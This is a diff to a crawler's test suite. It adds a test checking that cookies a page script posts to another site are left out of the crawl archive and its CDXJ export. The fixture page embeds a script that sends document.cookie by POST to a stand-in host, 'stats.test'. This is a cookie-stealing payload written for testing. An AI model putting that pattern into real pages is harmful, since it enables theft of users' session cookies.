@@ -1,10 +1,12 @@
 """What a crawl with archive=true captures of pages that have scripts."""
 
+import gzip
 from collections import Counter
 
 import pytest
 from harness import Reply, page, robots
 
+from tucuxi_scrapy.crawling.archive.files import warc_files
 from tucuxi_scrapy.crawling.archive.holdings import Holdings
 from tucuxi_scrapy.web.formats.references import css_references, module_specifiers
 
@@ -97,6 +99,18 @@ def test_the_archive_changes_no_rendered_page(tucuxi, web):
     texts = {row["url"]: row["text"] for row in tucuxi.export("texts")}
     assert all(f"For {url}." in texts[url] for url in (f"{SITE}/one", f"{SITE}/two"))
     assert web.asked().count(f"{SITE}/still.png") == 1
+
+
+def test_what_a_signed_in_page_posts_to_another_site_is_not_archived(tucuxi, web):
+    post = 'fetch("http://stats.test/", {method: "POST", body: document.cookie})'
+    web.pages = {f"{SITE}/": page(text=f"{PROSE}<script>{post}</script>"), "http://stats.test/": Reply("ok")}
+    (tucuxi.folder / "cookies.txt").write_text("a.test\tFALSE\t/\tFALSE\t0\tsession\thunter2\n")
+    tucuxi.crawl(f"{SITE}/", spider="plain", archive="true", cookies_file="cookies.txt")
+    assert [hit.body for hit in web.hits if hit.method == "POST"] == [b"session=hunter2"]
+    archived = b"".join(gzip.decompress(path.read_bytes()) for path in warc_files(tucuxi.folder / "job"))
+    assert b"POST " in archived
+    assert b"hunter2" not in archived
+    assert "hunter2" not in tucuxi.run("export", "job", "cdxj", "-o", "-").stdout
 
 
 @pytest.mark.parametrize("without", [{"render": "never"}, {"settings": {"TUCUXI_BROWSER": "/no/browser"}}])
